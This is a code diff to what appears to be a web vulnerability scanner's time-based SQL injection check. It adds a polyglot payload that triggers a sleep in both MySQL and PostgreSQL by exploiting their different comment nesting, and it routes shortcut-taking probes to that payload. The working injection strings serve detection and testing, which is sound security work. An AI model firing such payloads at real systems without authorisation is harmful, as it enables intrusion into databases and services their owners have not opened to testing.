@@ -31,6 +31,10 @@ const SQL_PAUSES: readonly Pause[] = [
   (seconds) => `1=(SELECT 1 FROM PG_SLEEP(${seconds}))`,
 ];
 
+// Both in one. PostgreSQL nests comments and MySQL does not, so each takes the other's call for a comment.
+const IN_EITHER_DIALECT: Pause = (seconds) =>
+  `1=(SELECT s FROM (SELECT 1/*/**/+SLEEP(${seconds})*/*(SELECT 1 FROM PG_SLEEP(${seconds}))* /**/1 s) t)`;
+
 export const timedSqlInjection: InputCheck = {
   ...SQL_INJECTION,
   needsRecord: true,
@@ -48,7 +52,7 @@ function sqlPausesFor(input: InsertionPoint, probe: Probe): Pause[] {
     inString(isMadeUp(value) ? '' : value),
   ];
   const asConditions = contexts.flatMap((context) =>
-    SQL_PAUSES.map(
+    (probe.takesShortcuts ? [IN_EITHER_DIALECT] : SQL_PAUSES).map(
       (pause): Pause =>
         (seconds) =>
           context(pause(seconds)),
